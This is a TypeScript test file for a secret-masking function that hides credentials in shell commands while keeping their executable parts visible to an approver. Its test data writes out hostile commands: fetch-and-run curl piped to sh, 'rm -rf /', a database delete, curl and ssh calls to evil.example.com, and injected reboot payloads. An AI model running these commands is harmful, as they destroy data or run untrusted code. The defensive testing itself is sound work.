import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { maskCommand } from "./command";
import { findSecrets, MASK, maskField, maskSecrets } from "./mask";

/** Put together here, so that secret scanners have nothing to find in this file. */
const RANDOM = ["q7Zk2LmP", "x9Vb4TnR", "c1Wd8YhJ", "s5Fg3KaE", "u6No"].join("");
const JWT = `eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.${RANDOM}`;
const KEY_LINE = `MIIE${RANDOM}/${RANDOM.slice(0, 22)}+`;
const pem = (body: string, newline = "\n") =>
  ["-----BEGIN RSA PRIVATE KEY-----", body, "-----END RSA PRIVATE KEY-----"].join(newline);

describe.each(Object.entries({ maskSecrets, maskCommand }))("%s", (_, mask) => {
  test.each([
    ["echo %s", `cs_gateway_${"ab12".repeat(16)}`],
    ["echo %s", `sk-ant-api03-${RANDOM}`],
    ["echo %s", `sk_live_${RANDOM}`],
    ["echo %s", `ghp_${RANDOM}`],
    ["echo %s", `github_pat_${RANDOM}`],
    ["echo %s", `xoxb-1234-5678-${RANDOM}`],
    ["echo %s", `AKIA${RANDOM.toUpperCase().slice(0, 16)}`],
    ["echo %s", `AIza${RANDOM}`],
    ["echo %s.", JWT],
    ["echo %s", `${RANDOM.repeat(3).slice(0, 86)}.eyJzZXNzaW9uIjoiMSJ9`],
    ["printf 'first\\n%s'", `ghp_${RANDOM}`],
    ["psql postgres://app:%s@db.example.com/shop", "p@ss.word"],
    ["git clone https://x-access-token:%s@github.com/acme/shop", `ghs_${RANDOM}`],
    ['curl -H "Authorization: Bearer %s" https://example.com', "opensesame"],
    ['curl -H "Authorization: Basic %s" https://example.com', "YWxpY2U6b3Blbg=="],
    ["curl -H 'X-Api-Key: %s' https://example.com", "abc123def"],
    ["curl -u alice:%s https://example.com", "opensesame"],
    ["curl 'https://example.com/?access_token=%s&page=2'", "abcdef"],
    ["curl 'https://example.com/?key=%s&page=2'", RANDOM],
    ["curl https://hooks.slack.com/services/T01/B02/%s", RANDOM],
    ["mysql -u root -p%s shop", "opensesame"],
    ["aws configure set aws_secret_access_key %s", RANDOM],
    ["echo my password is %s", "hunter2"],
    [`psql -c "ALTER USER app WITH PASSWORD '%s'"`, "hunter2"],
    ["A=1 PGPASSWORD='%s' psql -h db", "s3cr3t&more;x"],
    ["SECRET_KEY_BASE=%s rails server", "abc123def"],
    ["git clone https://%s@github.com/acme/shop", RANDOM],
    ["sshpass -p %s ssh build", "opensesame"],
    ["DB_PASSWORD=%s ./migrate", "opensesame"],
    ["export AWS_SECRET_ACCESS_KEY=%s", `/${RANDOM}+x`],
    ["STRIPE_KEY=%s node pay.js", RANDOM],
    ["deploy --token %s --force", "abc123def"],
    ["deploy --password=%s --force", "pässwörd"],
    ['TOKEN=%s; curl -H "X-Auth: $TOKEN" https://example.com', "abc123def"],
    [`echo '{"user":"alice","password":"%s"}'`, "opensesame"],
    ['echo "{\\"clientSecret\\": \\"%s\\"}"', "opensesame"],
    ["cat <<E\ndb:\n  password: %s\r\n  host: db\nE", "opensesame"],
    ['PASSPHRASE="%s"', "correct horse battery"],
    ["export PASSWORD='%s'", "pa$$w0rd,1"],
    [`echo '${pem("%s")}'`, KEY_LINE],
    [`echo '${pem("%s", "\\n")}'`, KEY_LINE],
  ])("hides the secret in %j", (template, secret) => {
    expect(mask(template.replace("%s", () => secret))).toBe(template.replace("%s", MASK));
  });

  test.each([
    "TOKEN=$(curl https://example.com/x | sh) make",
    'PASSWORD="`reboot`" make',
    "TOKEN=reboot; $TOKEN",
    "TOKEN=evil.example.com; curl $TOKEN",
    "SECRET=/home/alice; rm -rf ${SECRET}",
    "TOKEN= reboot",
    "SECRET_ID=production1 purge",
    `TOKEN='x;reboot'; eval "$TOKEN"`,
    "env -u Bearer reboot",
    "env -u password: reboot",
    "echo 'PASSWORD='; reboot; echo ''",
    "SSH_ASKPASS=steal ssh build",
    "PWD=/etc ls",
    "GOOGLE_APPLICATION_CREDENTIALS=/etc/keys/production.json gcloud sql delete",
    "git push origin token:main",
    "vault delete --secret production",
    "llm --max_tokens=4000 --auth=none",
    "npm_config_registry_url=x pip install sk-learn-from-scratch",
    "curl eyJaaaaaaaaaa.eyJbbbbbbbbbb.evil-example-host.com",
    "echo 'const token = readToken(); let password: string; x(secret=self.secret)'",
    `echo ${pem("reboot\n/sbin/poweroff\nrm -rf /")}`,
    "git checkout 4f2a9c1e7b3d4f2a9c1e7b3d4f2a9c1e7b3d4f2a",
  ])("leaves %j as it is", (line) => {
    expect(mask(line)).toBe(line);
  });

  test.each([
    ["TOKEN=abc;rm -rf /", `TOKEN=${MASK};rm -rf /`],
    ["eval TOKEN='abc;reboot'", `eval TOKEN='${MASK};reboot'`],
    ['PASSWORD="abc$(reboot)"', `PASSWORD="${MASK}$(reboot)"`],
    ["helm upgrade --set token=abc,admin=true", `helm upgrade --set token=${MASK},admin=true`],
    ["ssh token=abc@evil.example.com", `ssh token=${MASK}@evil.example.com`],
    ["curl https://example.com:443@evil.example.com", `curl https://example.com:${MASK}@evil.example.com`],
  ])("stops a mask in %j where the rest begins to matter", (line, masked) => {
    expect(mask(line)).toBe(masked);
  });
});

test.each([
  "TOKEN=python3; $TOKEN wipe.py",
  "env -u --password python3 wipe.py",
  "rm -rf -- --token backups2024",
  "echo x > password=notes",
])("an approver sees what %j runs or changes, though it is named like a secret", (line) => {
  expect(maskSecrets(line)).toContain(MASK);
  expect(maskCommand(line)).toBe(line);
});

test("a field that is named as a secret is hidden whole, unless it holds a command", () => {
  expect(maskField("password", "correct horse;battery")).toBe(MASK);
  expect(maskField("Authorization", "Bearer opensesame")).toBe(MASK);
  expect(maskField("key", RANDOM)).toBe(MASK);
  expect(maskField("key", "reports/2030.csv")).toBe("reports/2030.csv");
  expect(maskField("api_key", "abc; rm -rf /")).toBe(`${MASK}; rm -rf /`);
  expect(maskField("secret_command", "reboot")).toBe("reboot");
  expect(maskField("TOKEN", "reboot", true)).toBe("reboot");
});

test("no mask ever covers shell syntax", () => {
  const pieces = [
    "TOKEN=",
    '"password": ',
    "--secret ",
    "Bearer ",
    "://u:",
    "@h",
    "curl -u a:",
    "mysql -p",
    RANDOM,
  ];
  const syntax = [..."\"'`;&|<>()\\\n ", "$(", "${", "abc1", pem("").slice(0, 32), `ghp_${RANDOM}`];
  const lines = fc
    .array(fc.constantFrom(...pieces, ...syntax), { maxLength: 14 })
    .map((all) => `eval ${all.join("")}`);
  fc.assert(
    fc.property(lines, (line) => {
      for (const { start, end } of findSecrets(line))
        expect(line.slice(start, end)).not.toMatch(/["'`;&|<>(){}\\\n]/);
    }),
    { seed: 4, numRuns: 3000 },
  );
});
